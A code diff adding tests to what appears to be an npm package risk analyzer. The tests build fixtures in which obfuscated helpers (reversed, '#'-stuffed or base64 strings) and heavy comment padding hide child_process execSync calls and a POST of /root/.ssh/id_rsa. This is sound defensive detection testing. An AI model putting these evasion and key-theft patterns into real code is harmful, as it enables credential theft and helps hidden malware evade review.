@@ -227,3 +227,29 @@ describe("a padded helper that has used up its budget", () => {
     expect(riskRank(risk)).toBeGreaterThanOrEqual(riskRank("high"));
   });
 });
+
+describe.each([
+  ['x.split("").reverse().join("")', (text) => [...text].reverse().join("")],
+  ['x.replace(/#/g, "")', (text) => [...text].join("#")],
+  ['Buffer.from(x, "base64").toString()', btoa],
+])("a padded helper that gives %s", (body, disguise) => {
+  const hidden = (text) => `helper(${JSON.stringify(disguise(text))})`;
+
+  it.each([
+    `${EXEC}(${hidden(JSON.parse(COMMAND))});`,
+    `require(${hidden("child_process")}).execSync(${COMMAND});`,
+    `require("child_process")[${hidden("execSync")}](${COMMAND});`,
+    POST(`${READ}(${hidden("/root/.ssh/id_rsa")})`),
+  ])("lowers no risk unless the file is partial: %s", async (line) => {
+    const stretched = (size) => {
+      const helper = `function helper(x) { /* ${"pads ".repeat(size * 4)} */ return ${body}; }`;
+      const calls = times(size - 1, (at) => `helper("word${at}");`);
+      return analyze(inputOf("npm_package", { "index.js": `${helper}\nexports.go = () => {${calls}\n${line}};` }));
+    };
+    const short = await stretched(1);
+    expect(short.risk).not.toBe("none");
+    for (const long of [await stretched(50), await stretched(2000)]) {
+      if (long.unread.length === 0) expect(riskRank(long.risk)).toBeGreaterThanOrEqual(riskRank(short.risk));
+    }
+  });
+});
